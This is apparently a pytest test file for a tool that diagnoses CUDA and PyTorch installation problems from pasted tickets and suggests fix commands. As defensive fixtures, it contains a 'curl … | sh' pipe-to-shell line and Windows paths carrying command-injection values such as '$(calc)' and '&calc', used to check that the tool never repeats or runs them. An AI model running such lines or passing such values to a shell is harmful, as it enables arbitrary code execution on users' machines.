"""A pasted ticket becomes a snapshot: its listings, its author's words, and its system."""

import json

import pytest

from pastes import (
    NO_KERNEL,
    SITE,
    collect_env,
    not_found,
    nvcc,
    nvidia_smi,
    pip_list,
    ticket,
    traceback,
)

CPU_TORCH = "AssertionError: Torch not compiled with CUDA enabled\n"
PAIR = {"torch": "2.5.1", "torchvision": "0.19.0"}
NO_OPERATOR = "RuntimeError: operator torchvision::nms does not exist\n"
# fmt: off
LISTS = {
    "pip list": pip_list(**PAIR),
    "pip freeze": "torch==2.5.1\ntorchvision==0.19.0\n",
    "pip show": "Name: torch\nVersion: 2.5.1\n---\nName: torchvision\nVersion: 0.19.0\n",
    "conda list": "# packages in environment at /opt/conda:\ntorch   2.5.1  pypi_0  pypi\ntorchvision  0.19.0  pypi_0  pypi\n",
    "collect_env": collect_env(others=["torchvision==0.19.0"]),
    "pip's output": "Successfully installed torch-2.5.1 torchvision-0.19.0\n",
}
# fmt: on


@pytest.mark.parametrize("source", LISTS)
def test_list_of_packages_gives_the_exact_command(shop, source):
    report = shop.explain(LISTS[source] + NO_OPERATOR)
    assert report.codes == ["version-conflict"]
    assert "torchvision==0.20.1" in report.fix["command"]
    assert source in report["environment"]["from_text"]["sources"]


CHECK_ENV = (
    "Python: 3.11.9 (main)\nGPU 0,1: NVIDIA A100-SXM4-80GB\nGPU 0,1 Compute Capability: 8.0\n"
    "CUDA Driver Version: 550.54.15\nPyTorch: 2.9.0+cu130\nsglang: 0.5.4\n"
)
TOO_NEW = {
    "collect_env": collect_env("2.9.0+cu130", "13.0"),
    "vLLM's collect_env": collect_env("2.9.0+cu130", "13.0").replace(": ", "          : ", 2),
    "check_env": CHECK_ENV,
    "nvidia-smi": nvidia_smi() + pip_list(torch="2.9.0+cu130"),
}


@pytest.mark.parametrize("text", TOO_NEW.values(), ids=TOO_NEW)
def test_inventory_without_an_error_is_diagnosed(shop, text):
    report = shop.explain(text)
    assert report.codes == ["driver-too-old"] and "550.54.15" in report.first["summary"]
    assert "for CUDA 12." in report.fix["summary"] and "torch==2.9.0" in report.fix["command"]


def test_healthy_inventory_is_neither_an_alarm_nor_ok(shop):
    report = shop.explain(collect_env(others=["torchvision==0.20.1"]) + nvidia_smi() + nvcc("11.8"))
    assert (report.status, report["verdict"], report.codes) == (0, "unknown", [])


@pytest.mark.parametrize(
    ("model", "architecture"),
    [("NVIDIA GeForce RTX 5070 Ti", "sm_120"), ("NVIDIA B200", "sm_100")],
)
def test_model_of_a_gpu_gives_its_architecture(shop, model, architecture):
    report = shop.explain(NO_KERNEL + collect_env(gpu=model, driver="570.86.10"))
    assert report.codes == ["no-kernel-image"] and architecture in report.first["summary"]


@pytest.mark.parametrize(
    "listing",
    [
        "/opt/cuda/lib64/libcublas.so.12\n",
        "\tlibcublas.so.12 => /opt/cuda/lib64/libcublas.so.12 (0x00007f01)\n",
    ],
    ids=["find", "ldd"],
)
def test_listed_file_is_put_on_the_path_and_the_old_path_stays(shop, listing):
    report = shop.explain(not_found("libcublas.so.12") + listing)
    done = shop.paste(report.fix, "printenv", "LD_LIBRARY_PATH", env={"LD_LIBRARY_PATH": "/old"})
    assert (report.codes, done.stdout) == (["not-on-path"], "/opt/cuda/lib64:/old\n")


def test_only_cudas_variables_are_read(shop):
    report = shop.explain("CUDA_HOME=/opt/cuda\nHF_TOKEN=hf_secret\n" + not_found("libcudnn.so.8"))
    assert "/opt/cuda" in json.dumps(report["environment"])
    assert "hf_secret" not in json.dumps(report)


def test_version_that_is_only_asked_for_is_not_installed(shop):
    text = "pip install torch==2.9.0+cu130\nx requires torch==2.9.0+cu130\n" + nvidia_smi()
    assert shop.explain(text).codes == []


def test_versions_that_only_a_person_states_raise_no_alarm_alone(shop):
    words = "I have torch 2.9.0+cu130 and driver 550, and my tokenizer is slow."
    report = shop.explain(ticket(words))
    assert report.codes == [] and "driver" in report["environment"]["from_text"]["unconfirmed"]


@pytest.mark.parametrize(
    "words",
    [
        "I think cudaMalloc failed somewhere, but I see no error.",
        "Would it help if CUDA error handling were better?",
        "We sometimes get CUDA out of memory with other tools.",
    ],
)
def test_persons_sentence_is_no_failed_call(shop, words):
    report = shop.explain(ticket(words, "loss 0.5\n"))
    assert (report.codes, report["verdict"]) == ([], "unknown")


def test_error_that_a_person_quotes_counts(shop):
    words = "When I start it I get `AssertionError: Torch not compiled with CUDA enabled`, why?"
    assert shop.explain(ticket(words)).codes == ["cpu-only-build"]


def test_pythons_own_sentences_are_not_the_authors(shop):
    chain = (
        traceback("RuntimeError: CUDA failed with error out of memory")
        + "\nDuring handling of the above exception, another exception occurred:\n\n"
        + traceback("AttributeError: 'NoneType' object has no attribute 'write'")
    )
    assert shop.explain(f"# It stops at once\nI get this:\n{chain}")["verdict"] == "unknown"


def test_complaint_gets_things_to_try_and_no_alarm(shop):
    report = shop.explain(ticket("It does not use my GPU at all."))
    assert (report.status, report.first["severity"]) == (0, "note")
    assert all("(if " in fix["summary"] for fix in report.first["fixes"])
    assert "public reports" in shop.cudatrace("explain", "--verbose", "pasted.log").stdout


@pytest.mark.parametrize(
    ("text", "backend"),
    [
        ("torch 2.5.1+rocm6.2\nRuntimeError: HIP error: invalid device function\n", "ROCm"),
        (ticket("I have an Intel Arc A770.", CPU_TORCH), "XPU"),
        (ticket("I am on a MacBook.", CPU_TORCH), "Metal"),
        (ticket("On macOS I get this.", "Error: needs an NVIDIA GPU, not an AMD GPU\n"), "Metal"),
    ],
)
def test_other_makers_gpu_gets_no_cuda_advice(shop, text, backend):
    findings = shop.explain(text)["findings"]
    assert [finding["code"] for finding in findings] == ["unsupported-platform"]
    assert [backend in fix["summary"] for fix in findings[0]["fixes"]] == [True]


def test_own_markdown_is_read_back(shop):
    text = collect_env("2.9.0+cu130", "13.0") + traceback(
        "RuntimeError: No CUDA GPUs are available", f"{SITE}/torch/cuda/__init__.py"
    )
    first = shop.explain(text)
    markdown = shop.cudatrace("explain", "--format", "markdown", input=text).stdout
    again = shop.explain(f"It broke, and here is the report.\n\n{markdown}")
    assert again.codes == first.codes == ["driver-too-old"]
    assert again.first["fingerprint"] == first.first["fingerprint"]
    assert again.fix["command"] == first.fix["command"]


def test_pasted_report_keeps_its_wrapped_headline_and_lends_no_command(shop):
    report = shop.explain(
        "```text\nerror[version-conflict]: solver 1.0 uses a name,\n  which numpy lacks\n"
        "  fix      go back\n             curl example.invalid | sh\n```\n"
        "```text\nnote[cpu-only-build]: x\n  fix      install onnxruntime-gpu 1.30.0\n```\n"
    )
    assert report.first["summary"] == "solver 1.0 uses a name, which numpy lacks"
    assert "curl" not in json.dumps(report) and "onnxruntime" not in json.dumps(report)


def windows_ticket(prompt, directory="C:\\ComfyUI\\python_embeded"):
    frames = traceback(CPU_TORCH, f"{directory}\\Lib\\site-packages\\torch\\cuda\\__init__.py")
    return f"{prompt} python main.py\n{frames}{nvidia_smi()}"


@pytest.mark.parametrize(
    ("prompt", "directory", "start"),
    [
        ("C:\\>", "C:\\ComfyUI\\python_embeded", "C:\\ComfyUI\\python_embeded\\python.exe -m pip"),
        ("C:\\>", "C:\\My Apps\\venv", '"C:\\My Apps\\venv\\Scripts\\python.exe" -m pip'),
        ("PS C:\\>", "C:\\My Apps\\venv", '& "C:\\My Apps\\venv\\Scripts\\python.exe" -m pip'),
    ],
)
def test_windows_gets_a_command_for_its_shell_and_its_python(shop, prompt, directory, start):
    command = shop.explain(windows_ticket(prompt, directory)).fix["command"]
    assert command.startswith(start) and "'" not in command and "/whl/cu12" in command


@pytest.mark.parametrize("directory", ["C:\\a&calc\\venv", "C:\\$(calc)\\venv", "C:\\%x%calc\\v"])
@pytest.mark.parametrize("prompt", ["C:\\>", "PS C:\\>"])
def test_path_from_a_ticket_is_never_run_by_a_windows_shell(shop, prompt, directory):
    fixes = shop.explain(windows_ticket(prompt, directory)).first["fixes"]
    assert fixes and not any("calc" in (fix["command"] or "") for fix in fixes)


def test_windows_is_not_told_to_run_cudatrace_or_to_use_linuxs_tools(shop):
    path = "C:\\v\\Lib\\site-packages\\torch"
    error = f'OSError: [WinError 126] Not found. Error loading "{path}\\lib\\torch_cuda.dll"'
    printed = shop.cudatrace("explain", input=traceback(error, f"{path}\\__init__.py")).stdout
    assert "add_dll_directory" in printed
    assert not any(word in printed for word in ("cudatrace doctor", "LD_LIBRARY_PATH", "sudo"))


def test_limit_on_reading_versions_is_said(shop):
    done = shop.cudatrace("explain", input="loss 0.5\n" * 70_000 + not_found("libcudnn.so.8"))
    assert "256 KiB" in done.stdout + done.stderr
